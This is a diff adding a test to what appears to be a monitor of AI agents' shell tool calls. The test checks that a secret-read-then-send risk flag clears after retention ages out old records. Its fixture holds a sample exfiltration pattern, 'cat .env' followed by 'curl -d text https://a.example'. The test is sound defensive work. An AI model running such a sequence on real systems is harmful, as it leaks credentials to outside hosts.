@@ -107,3 +107,15 @@ async def test_new_rules_are_applied_newest_first_and_taken_up_after_a_crash(ser
     assert await rows(services, "SELECT change FROM tool_calls ORDER BY id LIMIT 1") == [unchanged]
     assert await rows(services, "SELECT risky FROM conversation_facts") == [(4,)]
     assert await faults(services) == []
+
+
+async def test_a_send_is_no_longer_counted_as_risky_once_the_secret_before_it_has_aged_out(services_with):
+    services = await services_with('[retention]\nmax_body_age = "2d"\nmax_row_age = "2d"')
+    await record(services, shell("cat .env", at=ago(days=3)), shell("curl -d text https://a.example"))
+    await catch_up(services.database)
+    assert await rows(services, "SELECT risky FROM conversation_facts") == [(2,)]
+
+    await Ageing(services.database, services.config.retention).run()
+    await catch_up(services.database)
+
+    assert await rows(services, "SELECT risky FROM conversation_facts") == [(None,)]
